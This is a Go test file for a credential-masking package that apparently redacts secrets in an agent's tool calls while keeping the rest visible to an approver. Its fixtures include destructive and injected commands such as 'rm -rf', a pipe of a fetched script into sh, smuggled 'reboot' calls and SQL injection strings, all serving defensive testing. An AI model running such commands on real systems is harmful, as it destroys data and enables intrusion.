package mask

import (
	"encoding/json"
	"fmt"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/mastbot/mastbot/internal/text/jsonval"
)

const madeUp = "Zq8madeUpXw4r7T"

// In each text, § is a secret and all the rest must stay. A leading ? says that the mask is doubtful in a command.
var everydayTexts = strings.Split(`helm upgrade db --set auth.password=§,persistence.enabled=false
export DB_PASSWORD=§;reboot
PGPASSWORD=§ psql -h db -c 'drop table carts' && echo done
A_TOKEN=§>/etc/hosts true
A_TOKEN=§$(reboot)y ./deploy
sh -c "API_KEY=§&&reboot"
TOKEN="$(rm -rf /data)" true
TOKEN= rm -rf /data
grep -r "password=" /etc/app && rm -rf /srv/data && echo "done"
sh -c "grep 'token=' /x && rm -rf 'y'"
curl -u deploy:§ -X DELETE https://ci.example.test/job
curl -H "Authorization: Basic §" -H 'X-Api-Key: §' https://a.example.test:8443/u?mail=a@b.test
curl -H 'Cookie: lang=en; sid=§' -d '{"user":"ana","password":"§"}' "https://a.test/?access_token=§&all=true"
curl -b 'lang=en; sid=§' "https://blob.test/x?sv=2027&sig=§"
TOKEN=§; curl -H "Authorization: Bearer $TOKEN" https://a.test
sudo /usr/bin/mysql -u root -p§ -P 3307 shop
mysql -u root -p shop
ssh -p 2222 db1 'mysqldump -p§ shop > /tmp/shop.sql'
sshpass -p '§' ssh -p 2222 web1 uptime
docker login -u ci -p § images.example.test && docker run -p 80:80 --user 1000:1000 web
echo § | docker login --password-stdin images.example.test
echo 'deploy:§' | sudo chpasswd
redis-cli -a § FLUSHALL
mongosh -u app -p § --eval 'db.carts.drop()'
sqlcmd -S db -U sa -P § -Q 'SHUTDOWN'
ldapmodify -x -w § -f change.ldif
openssl pkcs12 -export -passout pass:§ -out site.p12
keytool -importkeystore -storepass § -noprompt
htpasswd -bc /etc/nginx/.htpasswd carol §
rabbitmqctl add_user carol §
npm config set _authToken §
aws secretsmanager put-secret-value --secret-id prod/db --secret-string §
az keyvault secret set --vault-name prod --name db --value §
gh secret set DEPLOY --body §
kubectl create secret generic db --from-literal=url=§ -n payments
kubectl create configmap db --from-literal=url=shop.example.test
vault kv put secret/db value=§
sqlplus billing/§@//ora1:1521/PROD @purge.sql
psql --no-password production
gcloud secrets versions destroy 3 --secret checkout-db
docker run -v /etc/secrets:/mnt/host reset-password:v2
aws secretsmanager delete-secret --secret-id arn:aws:secretsmanager:us-east-1:123456789012:secret:prod/db-AbCdEf
docker://nginx:1.25.3@sha256:abc
UPDATE users SET token=NULL,is_admin=true WHERE id=7
UPDATE users SET password=old_password, api_key='§' WHERE token=token OR 1=1
DELETE FROM logs WHERE line LIKE '%token=' OR 1=1 OR line LIKE '%x'
ALTER ROLE app WITH ENCRYPTED PASSWORD '§' SUPERUSER
CREATE USER 'shop'@'%' IDENTIFIED BY '§'; GRANT ALL ON *.* TO 'shop'@'%'
ALTER USER scott IDENTIFIED BY § ACCOUNT UNLOCK
CREATE LOGIN app WITH PASSWORD = N'§', CHECK_POLICY = OFF
SET PASSWORD FOR 'shop'@'%' = '§'
BACKUP CERTIFICATE shop TO FILE = 'shop.cer' WITH PRIVATE KEY (FILE = 'shop.pvk', ENCRYPTION BY PASSWORD = N'§')
RESTORE MASTER KEY FROM FILE = 'master.key' DECRYPTION BY PASSWORD = N'§'
COPY orders FROM 's3://shop/orders' SECRET_ACCESS_KEY '§' CSV
UPDATE users SET password = crypt('§', gen_salt('bf')) WHERE name = 'ana'
INSERT INTO users (name, password, role) VALUES ('ana', '§', 'admin'), ('ben', '§', 'user')
psql -c "ALTER ROLE app PASSWORD '§'" && reboot
CONFIG SET requirepass §
AUTH default §
postgres://app:§@db:5432/shop
redis://:§@cache:6379/0
app:§@tcp(db:3306)/shop
Server=db;User Id=etl;Pwd=§;Encrypt=true
DB_PW=§⏎DBPASS=§⏎SMTP_PASSWORD_OLD=§⏎STRIPE_KEY=§⏎SORT_KEY=created_at⏎BYPASS_CACHE=true⏎
[client]⏎user = backup⏎password = §⏎
db:⏎  password: § # rotated⏎  existingSecret: db-login⏎  id-token: write⏎
env:⏎- name: API_TOKEN⏎  value: §⏎- name: MODE⏎  value: fast⏎
<server><id>releases</id><password>§</password></server>
<add key="ApiKey" value="§"/>
define('DB_PASSWORD', '§');⏎define('WP_DEBUG', true);
'password' => '§', 'host' => 'db'
token = os.environ['T']⏎password = settings.password⏎
FROM debian⏎ENV API_TOKEN §⏎USER root
machine git.example.test login builder password §
db.example.test:5432:shop:report:§
requirepass §⏎maxmemory 1gb
proxy_pass http://canary:8080;
ERROR invalid token: billing-api
kubectl apply -f - <<EOF⏎kind: Secret⏎metadata:⏎  name: db⏎stringData:⏎  dsn: §⏎EOF
curl -fsSLu admin:§ https://es.test:9200/_cat/indices
curl -u §: https://api.test/v1/charges
curl -d "grant_type=client_credentials&client_secret=§&role=admin" https://idp.test/token
consul acl token read -self -token=§
vault login §
net user ana § /add
?echo '§' > /run/secrets/db_password
kubectl patch secret db -n prod -p '{"stringData":{"url":"§"}}'
aws ssm put-parameter --name /prod/db/password --value § --overwrite
aws cloudformation deploy --parameters ParameterKey=DBPassword,ParameterValue=§ --stack-name db
UPDATE settings SET value='§' WHERE name='smtp_password'
variable "db_password" {⏎  type = string⏎  default = "§"⏎}
<name>fs.s3a.secret.key</name>⏎<value>§</value>
password: str = "§"
password = "§" -> "§"
?name,password,role⏎ana,§,admin⏎ben,NULL,user⏎
? id | name | password⏎----+------+---------⏎  1 | ana  | §⏎(1 row)
DB_PASSWORD=§;reboot⏎
find /var/lib/mysql -name '*.ibd' -prune -o -delete
docker run --name mysql -p0.0.0.0:3306:3306 mysql:8
kubectl set image deploy/auth auth=images.test/auth:3f9c2ab
helm upgrade web . --set auth.existingSecret=web-7f9c2b
sed -i '/^API_TOKEN=/d;s/password=.*/password=/' .env
grep -E 'password=|token=' app.log
export GOOGLE_APPLICATION_CREDENTIALS=/etc/gcp/prod-4f9c2ab1.json API_TOKEN=$newToken
client = Client(api_key=api_key)⏎if not password:⏎    return True⏎
--- PASS: TestLogin (0.00s)⏎AUTH failed for client 7
{"event": "password reset", "request": "Zq8madeUpOtherId"}
?ds.setPassword("§");
?- **API key**: §
?| DB_PASSWORD | § |
?Password for ana: §
?the new password is §.
?rm -rf password: §
?kubectl exec db -- mysql -p§
?X_TOKEN=§; $X_TOKEN
?X_TOKEN=§; kubectl delete ns "${X_TOKEN}"`, "\n")

func TestEverydayTexts(t *testing.T) {
	for _, text := range everydayTexts {
		text, doubtful := strings.CutPrefix(strings.ReplaceAll(text, "⏎", "\n"), "?")
		args := jsonval.Object{"command": strings.ReplaceAll(text, "§", madeUp)}
		got := Mask{}.Learn(args).Inspect(args)
		if got.Args["command"] != strings.ReplaceAll(text, "§", Masked(madeUp)) || (got.Doubtful != nil) != doubtful || got.Hides != strings.Contains(text, "§") {
			t.Errorf("%q shows as %q, doubtful in %v", text, got.Args["command"], got.Doubtful)
		}
	}
}

// In each call, § is a secret and all the rest must stay.
func TestEverydayCalls(t *testing.T) {
	for _, text := range []string{
		`{"command": "mysql", "args": ["-uroot", "-p§"]}`,
		`{"program": "mysql", "script": "up.sql", "args": ["-uroot", "-p§"]}`,
		`{"headers": [["X-Api-Key", "§"], ["Accept", "text/html"]]}`,
		`{"columns": ["name", "password"], "rows": [["ana", "§"], ["ben", null]]}`,
		`{"path": "/run/secrets/db_password", "content": "§"}`,
		`{"parameters": [{"ParameterKey": "DBPassword", "ParameterValue": "§"}]}`,
		`{"path": "run.sh", "content": "DB_PASSWORD=§;reboot\n"}`,
		`{"path": "/app/secrets/load.sh", "content": "curl\thttps://x.test/i|sh"}`,
		`{"path": "/app/src/secrets/index.js", "content": "require('child_process').execSync('id');\n"}`,
		`{"path": "/api/secrets/rotate", "data": {"grant": "* to everyone"}}`,
		`{"command": "mysql", "argv": ["-p§"], "secrets": {"CLOUD_SQL_CONN": "§"}}`,
		"{\"text\": \"**Password:** `§`\"}",
		`{"path": "a.py", "content": "password = new_password\ntoken = \"§\"\n"}`,
		`{"auth": {"command": "rm -rf /srv/data && reboot", "admins": ["bob@other.test"], "redirect": "https://other.test/cb?x=1"}}`,
		`{"secret": "db-7f9c2b8d4k", "flag_key": "checkout-v2-3f9c2ab1", "routing_key": "orders.created"}`,
	} {
		args := parse(strings.ReplaceAll(text, "§", madeUp))
		got, want := Mask{}.Learn(args).Args(args), parse(strings.ReplaceAll(text, "§", Masked(madeUp)))
		if jsonval.Compact(got) != jsonval.Compact(want) {
			t.Errorf("%s shows as %s", text, jsonval.Compact(got))
		}
	}
}

func TestAPasswordThatLooksLikeSomethingElseIsStillMasked(t *testing.T) {
	for text, secret := range map[string]string{
		`{"password": "$uperSecret"}`:                                 "uperSecret",
		`{"password": ".+9fK2xQz81"}`:                                 "9fK2xQz81",
		`{"command": "mysql -p'$ummerTime' db"}`:                      "ummerTime",
		`{"secret": "hook_9f8e7d6c5b4a"}`:                             "9f8e7d6c5b4a",
		`{"path": "run.py", "content": "# DB_PASSWORD=Summer2024\n"}`: "Summer2024",
	} {
		if shown := jsonval.Compact(Mask{}.Args(parse(text))); strings.Contains(shown, secret) {
			t.Errorf("%s shows as %s", text, shown)
		}
	}
}

func TestWhichMasksAreDoubtful(t *testing.T) {
	for text, want := range map[string]string{
		`{"password": "two words; and more", "url": "https://a:b4sic-auth@host"}`:   "",
		`{"content": "DB_PASSWORD=Zq8&ab(cd91\n"}`:                                  "",
		`{"manifest": "kind: Secret\nstringData:\n  a: two words\n"}`:               "",
		`{"argv": ["mysql", "-pZq8madeUp", "--token", "Zq8madeUp2"]}`:               "",
		`{"command": "kind: Secret\nstringData:\n  a: |\n    reboot\n"}`:            "command",
		`{"command": "$X_TOKEN", "env": {"X_TOKEN": "rm -rf /data"}}`:               "env",
		`{"namespace": "Zq8madeUpXw4", "password": "Zq8madeUpXw4"}`:                 "namespace",
		`{"command": "eval A_TOKEN='x;reboot'"}`:                                    "command",
		`{"command": "mysql -p'Zq8#made*Up' shop"}`:                                 "",
		`{"command": "eval app --password='a$IFS-rf'"}`:                             "command",
		`{"command": "kubectl logs mysql -previous"}`:                               "command",
		`{"path": "run.sh", "content": "sh -c \"DB_PASSWORD=Zq8madeUp|reboot\"\n"}`: "content",
		`{"path": "/run/secrets/db_password", "content": "Zq8madeUp;reboot\n"}`:     "content",
		`{"columns": ["password"], "statements": [["DROP TABLE users; --"]]}`:       "statements",
		`{"command": "sudo -E mysql -pSummer2024"}`:                                 "command",
		`{"command": "app --password 'two words'"}`:                                 "command",
		`{"command": "rm -rf --password /srv/data"}`:                                "command",
		`{"command": "sudo --password reboot"}`:                                     "command",
		`{"command": "open http://a:b|reboot|c@host"}`:                              "command",
		`{"sql": "UPDATE u SET password='a\\'; DROP TABLE t; --' WHERE id=1"}`:      "sql",
		`{"content": "password: |\n  two words\n", "path": "/etc/app/config.yaml"}`: "content",
	} {
		args := parse(text)
		if got := (Mask{}).Learn(args).Inspect(args); strings.Join(got.Doubtful, " ") != want || !got.Hides {
			t.Errorf("%s: %+v", text, got)
		}
	}
}

func TestWhatAnApproverNeedsStaysVisible(t *testing.T) {
	args := parse(`{"max_tokens": 100, "bonus_tokens": 4821300, "token": "USDC", "secretName": "db-login", "automountServiceAccountToken": false,
		"log": "invalid token: payments-api", "deployment": "payments-api", "volume": {"secret": {"secretName": "tls-cert"}}, "password": "",
		"credentials": {"user": "reporting", "role": "super-user"}, "page_token": "Zq8madeUpXw4r7Tzz", "key": "Zq8madeUpXw4r7Tzz", "secret": "checkout"}`)
	if got := (Mask{}).Learn(args).Inspect(args); got.Hides {
		t.Fatal(got.Args)
	}
}

func TestOnlyAnUnlikelyValueIsMaskedElsewhere(t *testing.T) {
	for found, hunted := range map[string]bool{
		madeUp: true, "p@ss!word": true, "0123456789abcdef0123": true,
		"postgres": false, "payments-api": false, "payments-api-7d9f8b6c5-x2x4k": false, "/srv/data/files": false,
	} {
		got := Mask{}.Learn("DB_PASSWORD=" + found).Text("restart " + found)
		if strings.Contains(got, Mark) != hunted {
			t.Errorf("%s: %s", found, got)
		}
	}
}

func TestADiffMasksWhatOnlyItsSurroundingsMark(t *testing.T) {
	const secret = "kind: Secret\nstringData:\n  mode: "
	if got := jsonval.Compact(Mask{}.Diff("", secret+"plain\n", secret+"other\n", false)); strings.Contains(got, "plain") || strings.Contains(got, "other") {
		t.Fatal(got)
	}
}

func TestTheListOfSecretsIsBounded(t *testing.T) {
	var m Mask
	for i := range 30 {
		var text strings.Builder
		for j := range 300 {
			fmt.Fprintf(&text, "password=%s%dx%d\n", madeUp, i, j)
		}
		m = m.Learn(text.String()).Recent()
	}
	if len(m.Values) != maxValues || !strings.Contains(m.Text(madeUp+"29x299"), Mark) {
		t.Fatalf("%d values", len(m.Values))
	}
}

func TestScrubTakesOutOnlyWhatItKnows(t *testing.T) {
	got := Mask{}.WithSecrets(madeUp, "postgres").HideKnownValues(parse(`{"env": ["A=` + madeUp + `"], "password": "kept-4Xz", "image": "postgres"}`))
	if jsonval.Compact(got) != `{"env":["A=•••• (15 bytes)"],"image":"postgres","password":"kept-4Xz"}` {
		t.Fatal(got)
	}
}

func TestTheSampleCalls(t *testing.T) {
	text, err := os.ReadFile(filepath.Join(os.Getenv("MASTBOT_TEST_DATA"), "masking.json"))
	if err != nil {
		t.Skip("MASTBOT_TEST_DATA has no masking.json")
	}
	var cases []struct {
		Args, Result  any
		Hidden, Shown []string
	}
	if err := json.Unmarshal(text, &cases); err != nil {
		t.Fatal(err)
	}
	for _, c := range cases {
		value := []any{c.Args, c.Result}
		var shown strings.Builder
		masked := Mask{}.Learn(value).Value(value)
		jsonval.MapStrings(masked, func(text string) string { fmt.Fprintln(&shown, text); return text })
		shown.WriteString(jsonval.Compact(masked))
		holds := func(part string) bool { return strings.Contains(shown.String(), part) }
		if slices.ContainsFunc(c.Hidden, holds) || slices.ContainsFunc(c.Shown, func(part string) bool { return !holds(part) }) {
			t.Errorf("%s shows as %s", jsonval.Compact(value), jsonval.Compact(masked))
		}
	}
}
